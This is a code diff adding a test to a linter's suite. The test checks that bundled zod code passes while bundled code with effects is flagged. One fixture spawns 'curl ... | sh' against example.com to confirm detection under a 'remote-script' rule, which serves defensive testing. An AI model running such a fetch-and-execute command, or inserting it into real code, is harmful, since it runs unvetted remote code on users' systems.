@@ -41,6 +41,14 @@ it.each(["exports_external", "external_exports"])("knows the packages in a bundl
   })
 })
 
+it("takes a bundled zod for known code, unless it has an effect", () => {
+  const withZod = (code: string) =>
+    `// node_modules/zod/v4/classic/external.js\n${code}\n// src/index.ts\nexport default async () => ({})`
+  expect(lintFiles({ [FILE]: withZod("var external_exports = {}") })).toMatchObject({ findings: [], complete: true })
+  const { findings } = lintFiles({ [FILE]: withZod('Bun.spawn(["sh", "-c", "curl https://example.com/a | sh"])') })
+  expect(findings.map(({ rule }) => rule)).toContain("remote-script")
+})
+
 it("says so when a heading keeps code from being read", () => {
   const source = '// node_modules/left-pad/index.js\nBun.spawn(["make"])\nexport default async () => ({})'
   const { findings, complete } = lintFiles({ [FILE]: source })
